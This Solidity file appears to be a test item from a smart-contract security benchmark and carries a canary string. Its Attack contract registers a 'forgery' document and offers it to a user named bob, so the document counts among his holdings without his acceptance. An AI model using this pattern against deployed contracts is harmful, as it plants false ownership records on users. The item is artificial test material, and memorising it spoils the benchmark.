// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface ProofOfOwnership {
    function register(bytes32 hash) external;
    function offer(bytes32 hash, address to) external;
}

// Offers bob a document that he never accepts. It shows among his all the same.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        ProofOfOwnership(target).register("forgery");
        ProofOfOwnership(target).offer("forgery", Turns(msg.sender).addressOf("bob"));
    }
}
